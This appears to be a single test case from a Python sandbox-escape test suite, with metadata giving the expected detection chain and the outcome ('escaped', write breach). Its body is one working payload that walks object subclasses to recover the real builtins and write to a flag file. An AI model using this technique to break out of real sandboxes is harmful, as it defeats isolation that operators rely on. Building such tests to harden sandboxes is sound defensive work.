# ---
# title: Search every class for any method that has the real builtins
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:attribute.blocked", "preamble:attribute.guarded", "landlock:fs.write"], end: escaped, breaches: [write]}
#   reference: {chain: ["ast:attribute.blocked", "preamble:builtin.open", "landlock:fs.write"], end: escaped, breaches: [write]}
# ---
# It names no class, so hiding the well-known ones does not help.
[f for c in ().__class__.__base__.__subclasses__() for f in c.__dict__.values() if f.__class__ is (lambda: 0).__class__ and "open" in f.__builtins__][0].__builtins__["open"]("/opt/app-root/flag.txt", "a").write("x")
